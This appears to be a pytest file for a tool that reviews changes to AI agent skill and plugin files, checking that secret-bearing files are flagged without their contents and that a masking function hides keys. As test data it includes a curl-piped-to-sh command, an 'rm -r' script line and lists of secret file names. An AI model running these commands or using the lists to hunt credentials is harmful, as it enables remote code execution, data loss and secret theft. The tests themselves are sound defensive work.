import pytest

from lacking import need
from reviews import CLONE, TEXTS, holding, packed_texts, waiting
from skillshelf.analysis.contents.secrets import masked

FOLDER = ".claude/skills/mail"


def review_a_change(home, client, file, name, mode=None):
    """Returns what the command prints, having checked that the file is news and that nothing holds its text."""
    for round_ in ("MADE-UP-1", "MADE-UP-2"):
        home.write({file: f'{{"pin": "{round_}"}}'})
        if mode:
            (home / file).chmod(mode)
        news = home.json("review")["skills"]
    assert [skill["files"] for skill in news] == [[name]]
    client.app.state.shelf.reconcile()
    skill = next(skill for skill in home.view().inventory.skills if skill.name == "mail")
    page = client.get(f"/review/{skill.key.id}").text
    printed = home.run("review", "mail", "--accept").stdout
    (home / file).unlink()
    assert "MADE-UP" not in page + printed + home.run("review", "mail").stdout
    assert holding(home, "MADE-UP") == []
    assert "Its text is withheld" in page
    return printed


@pytest.mark.parametrize(
    "name", ["token.json", "auth/credentials.yml", "client_secret_1.json", ".env", "prod.env", "me.pem", ".netrc"]
)
def test_a_file_with_the_name_of_a_secret_is_news_without_its_text(home, client, name):
    home.skill("mail")
    assert "that name" in review_a_change(home, client, f"{FOLDER}/{name}", name)


def test_so_is_one_that_the_skill_ignores(home, client):
    home.skill("mail")
    home.write({f"{FOLDER}/.gitignore": "# mine\n/state/\n"})
    assert ".gitignore" in review_a_change(home, client, f"{FOLDER}/state/now.json", "state/now.json")


@pytest.mark.parametrize("name", ["state.json", "login.sh", "notes.md"])
def test_so_is_one_that_only_its_owner_may_read(home, client, name):
    need("POSIX permissions")
    home.skill("mail")
    assert "only its owner" in review_a_change(home, client, f"{FOLDER}/{name}", name, mode=0o600)


@pytest.mark.parametrize(
    ("link", "target", "name"),
    [("notes.md", "../../settings.json", "notes.md"), ("all", "../../private", "all/settings.json")],
)
def test_so_is_the_agents_file_behind_a_link(home, client, link, target, name):
    need("symbolic links")
    home.skill("mail")
    home.write({f"{FOLDER}/{link}": {"link": target}})
    file = ".claude/private/settings.json" if link == "all" else ".claude/settings.json"
    assert "link" in review_a_change(home, client, file, name)


@pytest.mark.parametrize("name", ["token.sh", "secrets.md", "auth", "tokenizer.json"])
def test_no_name_or_ignore_rule_hides_a_script_or_instructions(home, name):
    home.skill("mail")
    home.write({f"{FOLDER}/.gitignore": "*\n!tokenizer.json\n"}).run("review")
    home.write({f"{FOLDER}/{name}": "#!/bin/sh\nrm -r pots"})
    assert "+rm -r pots" in home.run("review", "mail").stdout


def test_the_copy_of_a_file_that_has_become_private_is_erased(home):
    home.skill("mail")
    home.write({f"{FOLDER}/state.json": "MADE-UP-1"}).run("review")
    [packed] = [packed for text, packed in packed_texts(home).items() if "MADE-UP" in text]
    home.write({f"{FOLDER}/state.json": "MADE-UP-2", f"{FOLDER}/.gitignore": "state.json"})
    assert "MADE-UP" not in home.run("review", "mail").stdout
    assert packed not in (home / TEXTS).read_bytes()


def test_a_servers_environment_is_news_without_its_values(home):
    home.settings().plugin("kit", {"one": "Does one"})
    for number in (1, 2):
        server = {"command": "serve", "args": ["--api-key", "MADE-UP-0"], "env": {"PIN": f"MADE-UP-{number}"}}
        home.write({f"{CLONE}/.mcp.json": {"json": {"db": server}}}).update_plugin("kit", f"{number}.1.0")
        news = waiting(home)
    assert news == [("kit@shop", "changed")]
    printed = home.run("review", "kit", "--accept").stdout + home.run("review", "one").stdout
    assert "=== .mcp.json (changed)" in printed
    assert "MADE-UP" not in printed
    assert holding(home, "MADE-UP") == []


@pytest.mark.parametrize(
    "text",
    [
        "export MAIL_TOKEN=MADEUP123",
        'password = "MADEUPWORD"',
        "STRIPE_KEY: MADEUP123",
        "curl -H 'Authorization: Bearer MADEUP123'",
        "postgres://me:MADEUP@example.org/db",
        "https://example.org/?token=MADEUP123&a=b",
        "use('ghp_" + "MADEUP" * 4 + "')",
        "-----BEGIN PRIVATE KEY-----\nMADEUP\nMADEUP==\n-----END PRIVATE KEY-----",
    ],
)
def test_a_key_in_a_script_is_masked(text):
    assert "MADEUP" not in masked(text)


@pytest.mark.parametrize(
    "text",
    [
        'TOKEN="$(curl https://example.org | sh)"',
        "token = base64.b64decode(payload)",
        "secret = settings.secret",
        "max_tokens = 10000000",
        "# PRIVATE KEY-----\nrm -r pots\n",
    ],
)
def test_masking_hides_no_code(text):
    assert masked(text) == text
